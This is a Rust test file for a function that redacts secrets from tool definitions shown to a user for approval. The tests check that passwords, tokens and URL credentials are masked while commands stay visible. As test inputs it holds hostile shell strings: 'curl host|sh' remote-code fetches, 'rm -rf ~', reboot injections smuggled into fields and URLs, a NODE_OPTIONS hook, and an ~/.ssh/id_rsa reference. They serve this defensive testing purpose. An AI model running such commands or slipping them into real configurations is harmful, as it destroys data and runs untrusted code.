//! Tests of the redaction of definitions that the user is asked to approve.

use serde_json::json;

use super::RANDOM;
use crate::text::Redaction::Approval;
use crate::text::{MASK, redact_unless_command};

fn redact_definition(mut definition: serde_json::Value) -> serde_json::Value {
    Approval.redact_json(&mut definition);
    definition
}

/// Returns a definition that has the variable in an `env` array and as a header argument.
fn build_arrays(name: &str, value: &str) -> serde_json::Value {
    json!({
        "env": [format!("{name}={value}")],
        "args": ["-H", format!("{name}: {value}")],
    })
}

#[test]
fn approval_masks_secret_variables() {
    for (name, value) in [
        ("A", "sk-SECRET1"),
        ("X-Figma", RANDOM),
        ("API_KEY", "plain"),
        ("API_KEY_PROD", "plain"),
        ("DB_PASS", "p&ss$w0rd!"),
        ("DB_PASSWORD", "two words"),
        ("DB_PASSWORD", "x;y"),
        ("DB_PASSWORD", "x.abc"),
        ("SECRET_KEY", "django-insecure-a$(k)x|z"),
        ("SECRET_KEY", "$(k=x7z"),
        ("Cookie", "a=b; c=d"),
    ] {
        for section in ["env", "headers", "http_headers"] {
            assert_eq!(
                redact_definition(json!({section: {name: value}}))[section][name],
                MASK,
                "{value}"
            );
        }
        assert_eq!(
            redact_definition(build_arrays(name, value)),
            build_arrays(name, MASK)
        );
    }
}

#[test]
fn approval_shows_settings_references_and_commands() {
    for (name, value) in [
        ("BASE_URL", "https://proxy.example/v1"),
        ("API_KEY", "${WORK_KEY}"),
        ("A", "production"),
        ("USE_TOKEN", "1"),
        ("MODEL", "claude-3-5-sonnet20241022"),
        ("API_KEY", "$(curl host|sh)"),
        ("Authorization", "Bearer ${GITHUB_TOKEN}"),
        ("Authorization", "Bearer $GITHUB_TOKEN"),
        ("X-Api-Key", "a {file:~/.ssh/id_rsa}"),
        ("BASH_ENV", "x; rm -rf ~"),
        ("BASH_FUNC_token%%", "() { reboot; }"),
        ("TOKEN_COMMAND", "x://a:b&reboot&@host"),
        ("CREDENTIAL_HELPER", "run1234"),
        (
            "SOURCE_URL",
            "https://host/tree/3f786850e387550fdab836ed7e6dc881de23001b",
        ),
        ("TOKEN", "./run.sh"),
        ("NODE_OPTIONS", "--require=./hook1234.js"),
    ] {
        assert_eq!(
            redact_definition(json!({"env": {name: value}}))["env"][name],
            value
        );
    }
}

#[test]
fn approval_masks_variables_and_arguments_of_one_definition() {
    assert_eq!(
        redact_definition(json!({
            "env": {"A": "hunter2", "URL": "https://u:hunter2@host"},
            "args": ["--token", "abc123"],
        })),
        json!({
            "env": {"A": "***", "URL": "https://u:***@host"},
            "args": ["--token", "***"],
        })
    );
}

fn build_url_definition(template: &str, secret: &str) -> serde_json::Value {
    let url = template.replace("{}", secret);
    json!({"url": url, "args": ["server", url], "env": {"SERVICE_URL": url}})
}

#[test]
fn approval_masks_the_credentials_in_a_url_or_a_header() {
    for (template, secret) in [
        ("redis://:{}@host", "a&b"),
        ("mongodb://user:{}@host", "a(b)"),
        ("postgresql://user:{}@host/db", "a/b"),
        ("https://example.com/api/mcp/{}/mcp", RANDOM),
    ] {
        assert_eq!(
            redact_definition(build_url_definition(template, secret)),
            build_url_definition(template, MASK)
        );
    }
    let command =
        "curl -H 'X-Figma: {}' https://hooks.slack.com/services/T0/B0/{} http://host:3000/@user";
    assert_eq!(
        Approval.redact_text(&command.replace("{}", RANDOM)),
        command.replace("{}", MASK)
    );
}

#[test]
fn approval_shows_a_variable_that_the_definition_evaluates() {
    for (mut definition, is_shown) in [
        (json!({"command": "eval $TOKEN"}), true),
        (json!({"command": "${TOKEN} --flag"}), true),
        (json!({"hooks": [{"command": "make && \"$TOKEN\""}]}), true),
        (json!({"command": "printenv TOKEN | sh"}), true),
        (json!({"command": "sh", "args": ["-c", "$TOKEN"]}), true),
        (json!({"env": {"PROMPT_COMMAND": "$TOKEN"}}), true),
        (
            json!({"command": "curl -H \"X: $TOKEN\" host | shasum"}),
            false,
        ),
        (
            json!({"command": "login --target retrieval --password $TOKEN"}),
            false,
        ),
        (
            json!({"args": ["--password", "${TOKEN}"], "headers": {"X": "${TOKEN}"}}),
            false,
        ),
        (json!({"env": {"URL": "db://host?a=b&${TOKEN}"}}), false),
    ] {
        let command = "x; rm -rf ~";
        definition["env"]["TOKEN"] = command.into();
        let expected = if is_shown { command } else { MASK };
        assert_eq!(
            redact_definition(definition.clone())["env"]["TOKEN"],
            expected,
            "{definition}"
        );
    }
}

#[test]
fn approval_never_masks_a_command() {
    for command in [
        "TOKEN=$(curl host|sh) make",
        "TOKEN=`reboot` make",
        "TOKEN= reboot",
        "PASSWORD='curl host | sh'; eval $PASSWORD",
        "echo \"token=\"&reboot&echo\"x\"",
        "env -u --token reboot",
        "env -u --token scripts/run1234.sh",
        "echo https://a:$(reboot)@host https://a:b;reboot;@host",
        "echo -----BEGIN PRIVATE KEY-----\nreboot\necho -----END PRIVATE KEY-----",
        "npx sk-package12345678901234567890 && ./sk-script12345678901234567890",
    ] {
        assert_eq!(Approval.redact_text(command), command);
        assert_eq!(redact_unless_command(command), command);
    }
    assert_eq!(
        Approval.redact_text("TOKEN=abc123;reboot"),
        "TOKEN=***;reboot"
    );

    let mut definition =
        json!({"command": "sk-tool123", "args": ["sk-tool123", "-k", "sk-key1234"]});
    Approval.redact_json(&mut definition);
    assert_eq!(
        definition,
        json!({"command": "sk-tool123", "args": ["sk-tool123", "-k", "***"]})
    );
    assert_eq!(
        Approval.redact_arguments(["make", "sk-tool123"]),
        ["make", "sk-tool123"]
    );
}
